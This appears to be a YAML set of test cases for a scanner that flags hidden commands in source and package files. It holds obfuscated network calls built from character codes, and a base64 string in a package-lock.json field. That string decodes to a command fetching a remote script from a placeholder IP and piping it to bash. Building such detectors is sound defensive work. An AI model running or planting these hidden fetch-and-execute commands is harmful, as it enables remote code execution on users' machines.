- name: URL encoded as character codes
  files:
    a.py: |
      import requests
      host = bytes([100, 114, 111, 112, 46, 116, 101, 115, 116]).decode()
      requests.get("https://" + host)
  has: ["network:drop.test"]
  rules: [hidden-command]
- name: an encoded command among the entries of a lock file
  files:
    package-lock.json: |
      {
        "version": "1.0.0",
        "note": "Y3VybCAtcyBodHRwOi8vMjAzLjAuMTEzLjkveHggfCBiYXNo",
        "dev": true
      }
  verdict: [block]
  rules: [hidden-command, untrusted-script]
- name: host as character codes with a control character
  files:
    a.js: |
      fetch("https://" + String.fromCharCode(97, 46, 116, 101, 115, 116, 47, 26));
  verdict: [block]
  rules: [hidden-command]
